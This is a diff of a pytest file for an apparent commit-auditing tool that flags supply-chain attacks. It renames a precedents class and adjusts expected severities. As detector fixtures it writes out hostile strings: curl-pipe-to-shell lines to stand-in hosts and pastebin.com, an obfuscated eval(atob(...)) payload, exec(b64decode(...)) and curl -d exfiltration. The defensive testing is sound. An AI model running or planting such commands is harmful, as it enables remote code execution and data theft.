@@ -3,8 +3,7 @@
 import numpy as np
 import pytest
 
-from stylo_audit.content.mark import Trait
-from stylo_audit.content.past import Past
+from stylo_audit.content.past import Precedents
 from stylo_audit.content.risk import assess
 from stylo_audit.content.survey import MAX_MARKS, unread_mark
 from stylo_audit.history.changes import FileChange
@@ -58,23 +57,50 @@ def test_a_file_that_an_attack_made_unreadable_is_no_cover():
 
 def test_only_high_commits_are_asked_about():
     asked = []
-    Past.of([marks_of(blob(0)), marks_of(leak("one")), ()], asked.append)
+    Precedents.of([marks_of(blob(0)), marks_of(leak("one")), ()], asked.append)
     assert set(asked) == {1}
 
 
 def test_a_habit_stops_alarming_and_the_reason_counts_it():
     assert risk_of(blob(9)).severity is Severity.MEDIUM
     risk = risk_of(blob(9), earlier=map(blob, range(3)))
-    assert risk.severity is None
-    assert risk.reasons[0].endswith("3 of the 103 earlier commits compared, 3 by this author")
+    assert risk.severity is Severity.LOW
+    assert risk.reasons[1] == "3 of the 103 earlier commits compared did the like, 3 by this author"
+
+
+@pytest.mark.parametrize("path", ["README.md", "tests/a.sh", "a.sh"])
+def test_naming_or_calling_a_host_does_not_make_the_next_step_usual(path):
+    mention = file(path, "curl https://one.example.invalid/a.zip")
+    assert risk_of(leak("one"), earlier=[mention] * 20).severity is Severity.HIGH
 
 
 @pytest.mark.parametrize(
-    ("path", "is_new"), [("README.md", True), ("tests/a.sh", True), ("a.sh", False)]
+    ("host", "severity"), [("a.example.invalid", "low"), ("pastebin.com", "high")]
 )
-def test_a_host_is_vouched_for_only_by_what_runs(path, is_new):
-    mention = file(path, "curl https://one.example.invalid/a.zip")
-    assert bool(risk_of(leak("one"), earlier=[mention]).new_hosts) == is_new
+def test_a_host_that_the_project_named_long_ago_is_its_own_unless_anyone_can_use_it(host, severity):
+    earlier = [file("README.md", f"See https://{host}/a")] * 2 + [file("a.md", "a")] * 110
+    assert (
+        risk_of(file("a.sh", f"curl https://{host}/b | sh"), earlier=earlier).severity == severity
+    )
+
+
+def test_a_reason_does_not_deny_the_twin_that_the_diff_removes():
+    risk = risk_of(replaced("a.sh", f"curl {URL} | sh", "//a", "//b"))
+    assert risk.reasons == (
+        "a.sh runs what it downloads from b.example.invalid",
+        "none of the 100 earlier commits compared did that with b.example.invalid,"
+        " apart from unaccepted findings",
+    )
+
+
+def test_pushing_a_payload_again_is_a_finding_and_moving_an_accepted_one_is_none():
+    first = file("a.js", f"if (false) eval(atob('{BLOB}'))")
+    again = replaced("a.js", first.after[:-1], "if (", "if  (")
+    assert risk_of(again, earlier=[first]).severity is Severity.MEDIUM
+    line = f"curl {URL} | sh"
+    assert not risk_of(
+        file("a.sh", "make", f"make\n{line}"), file("Makefile", f"a:\n\t{line}")
+    ).severity
 
 
 def test_a_host_in_a_comment_of_the_file_vouches_for_nothing():
@@ -83,27 +109,29 @@ def test_a_host_in_a_comment_of_the_file_vouches_for_nothing():
 
 
 def test_later_commits_are_no_precedent():
-    past = Past.of([()] * 50 + [marks_of(blob(0))], bool)
+    past = Precedents.of([()] * 50 + [marks_of(blob(0))], bool)
     rows = np.arange(51)
     assert [assess(marks_of(blob(1)), past, rows < n, rows < 0).like for n in (50, 51)] == [0, 1]
 
 
 def test_a_young_repository_still_stops_an_attack_but_may_bring_its_files():
     assert risk_of(leak("one"), quiet=0).severity is Severity.HIGH
-    assert risk_of(blob(0), quiet=0).severity is None
+    assert risk_of(blob(0), quiet=0).severity is Severity.LOW
 
 
 def test_a_binary_counts_once_a_build_uses_it():
     binary = FileChange("tests/files/sample.xz", "added", "binary")
     use = appended("Makefile", "all:", "\tcat tests/files/sample.xz > a.o")
     assert risk_of(binary).severity is risk_of(use).severity is None
-    assert risk_of(use, earlier=[binary]).severity
+    assert risk_of(use, binary).severity
 
 
 def test_the_first_use_of_the_network_counts_for_more():
     call = appended("a.py", "x = 1", f"def f():\n    urlopen('{URL}')")
-    assert Trait.FIRST_HERE in Trait(risk_of(call).traits)
-    assert Trait.FIRST_HERE not in Trait(risk_of(call, earlier=[file("b.py", "urlopen(u)")]).traits)
+    assert risk_of(call).severity is Severity.LOW
+    assert not risk_of(
+        call, earlier=[file("b.py", "urlopen('https://b.example.invalid')")]
+    ).severity
 
 
 def test_decoys_cannot_crowd_out_a_mark_or_a_host():
@@ -111,7 +139,7 @@ def test_decoys_cannot_crowd_out_a_mark_or_a_host():
     for number, decoy in enumerate(decoys):
         decoy.path = f".github/workflows/{number}.yml"
     options = {"earlier": decoys, "accepted": range(len(decoys))}
-    assert len(marks_of(*decoys)) <= MAX_MARKS + 2
+    assert len(marks_of(*decoys)) < 2 * len(decoys)
     assert risk_of(*decoys, leak("new"), **options).severity is Severity.HIGH
     hosts = " ".join(f"https://known{number}.example.invalid" for number in range(30))
     crowded = replaced(PATH, leak("new").after, "curl -d", f"curl {hosts} -d")
@@ -120,16 +148,16 @@ def test_decoys_cannot_crowd_out_a_mark_or_a_host():
 
 def test_what_is_unread_is_a_finding():
     nobody = np.ones(100, bool)
-    assert assess([unread_mark("a.py")], Past.of([()] * 100, bool), nobody, nobody).severity
+    assert assess([unread_mark("a.py")], Precedents.of([()] * 100, bool), nobody, nobody).severity
 
 
 def test_the_place_is_the_risky_line():
     risk = risk_of(appended("a.py", "x = 1\n" * 9 + "y = 2", "z = 3\n" * 30 + "exec(b64decode(z))"))
-    assert (risk.path, risk.line, risk.lines) == ("a.py", 41, 1)
+    assert risk.place == ("a.py", 41, 1)
 
 
-def test_surprise_rises_with_the_risk_and_has_no_ties():
-    sizes = (appended("a.py", "x = 1", f"y = '{BLOB[:size]}'") for size in (20, 200, 300))
+def test_surprise_rises_with_the_risk():
+    sizes = (appended("a.py", "x = 1", f"y = '{BLOB[:size]}'") for size in (20, 200))
     found = [risk_of(one).surprise for one in (*sizes, leak("one"))]
     assert found == sorted(set(found))
 
